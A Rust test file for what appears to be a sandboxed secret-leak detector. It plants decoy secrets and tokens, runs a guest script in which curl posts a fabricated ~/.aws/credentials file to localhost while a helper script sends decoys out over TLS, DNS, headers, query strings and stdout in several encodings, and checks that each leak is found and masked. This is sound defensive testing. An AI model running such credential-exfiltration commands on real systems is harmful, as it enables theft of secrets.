//! Decoys leave by every encoding and channel.

use super::{SERVERS, decoy, github_decoy, lab_with_programs, lines, unmasked};
use crate::lab::{self, succeed};

const CHANNELS: [&str; 10] =
    ["tls", "http", "tcp", "stdout", "body", "query", "header", "dns", "stderr", "model"];

#[test]
fn each_decoy_that_leaves_is_found_and_none_is_stored() {
    let lab = lab_with_programs();
    let mut decoys = Vec::from_iter((0..CHANNELS.len() as u64).map(decoy));
    CHANNELS
        .iter()
        .zip(&decoys)
        .for_each(|(name, value)| lab.write(&format!("vault/{name}"), format!("{value}\n")));
    // The host never has this one: the guest makes it, from its two halves.
    let (made, variable, own) = (decoy(20), decoy(21), github_decoy(22));
    let script = format!(
        "mkdir ~/.aws; printf '[default]\\naws_secret_access_key = %s%s\\n' {} {} > ~/.aws/credentials
        {SERVERS}; curl -s -o /dev/null --data-binary @$HOME/.aws/credentials 127.0.0.1:$plain
        RESOLVER=10.0.2.3 python3 leaks.py $first $plain",
        &made[..10], &made[10..22]
    );
    let options = [
        "--net=nat",
        "--protect=vault",
        &format!("--env=DEPLOY_TOKEN={variable}"),
        &format!("--env=GITHUB_TOKEN={own}"),
    ];
    let output = lab.shell(&options, &script).output().unwrap();
    assert!(output.status.success(), "{}", lab::stderr(&output));
    assert!(
        String::from_utf8_lossy(&output.stdout).contains(&decoys[3]),
        "the output itself is passed on unchanged"
    );

    assert!(!lab::stderr(&output).contains("--allow"), "a name with a secret in it is not offered");

    let mut every = [
        "plain",
        "base64",
        "hex",
        "url",
        "json",
        "gzip",
        "reversed",
        "gzip+base64",
        "base64+reversed",
        "hex+url",
    ];
    every.sort_unstable();
    let sent = lines(
        &lab,
        "select split_part(name, '/', -1), place, string_agg(distinct encoding, ' ' order by encoding) from sightings
        where action = 'sent' and reader_exe is not null and name not like '%/model' and source = 'keys' group by 1, 2 order by 1, 2",
    );
    let every = every.join(" ");
    assert_eq!(
        sent,
        [
            "body tls gzip".to_owned(),
            "credentials net plain".into(),
            "dns dns hex+dns".into(),
            "dns net base64+dns hex+dns".into(),
            "header tls plain".into(),
            format!("http net {every}"),
            "query tls plain".into(),
            "stderr stderr plain".into(),
            format!("stdout stdout {every}"),
            format!("tcp net {every}"),
            format!("tls tls {every}"),
        ]
    );
    assert_eq!(
        lines(
            &lab,
            "select place, expected from sightings where action = 'sent' and name = 'GITHUB_TOKEN' order by seq"
        ),
        ["tls true", "net false"]
    );
    let summaries = lines(
        &lab,
        "select regexp_replace(summary, ' [0-9a-f]{8}|:[0-9]+', '', 'g') from findings where rule = 'secret_leaked' order by seq",
    );
    assert!(
        summaries[0].ends_with(
            "/.aws/credentials by /usr/bin/curl, left for 127.0.0.1, sent by /usr/bin/curl"
        ),
        "{summaries:#?}"
    );
    assert_eq!(
        summaries
            .iter()
            .filter(|it| it.starts_with("github token, from GITHUB_TOKEN, left for"))
            .count(),
        1
    );
    assert_eq!(
        lab.count(
            "findings where rule = 'secret_leaked' and summary like '%left in the output (stderr)'"
        ),
        1
    );
    assert_eq!(lab.count("dns where name like '[masked secret %.collect.example'"), 2);
    assert_eq!(lab.count("files where path like '/tmp/[masked secret %].left'"), 3);
    assert_eq!(
        lab.count("http where response_body like '[withheld: its pieces spell a secret%'"),
        1
    );

    decoys.extend([made[..22].to_owned(), variable, own]);
    // The script that made one of them is in the record too, with a space in the middle of that.
    assert_eq!(unmasked(&lab, &decoys), "");
    let control = "x".repeat(4) + "leaks.py $first";
    assert!(unmasked(&lab, &[control]).contains("bundle"), "the search can find what is there");

    let asked = |file: &str| lab.list(&["sightings", "--secret-file", file]);
    assert!(
        asked("vault/query").iter().any(|row| row["action"] == "sent")
            && asked("vault/query").iter().all(|row| row["name"] == "/workspace/vault/query")
    );
    assert!(asked("leaks.py").is_empty());
    succeed(&mut lab.porthole(&["verify"]));
}
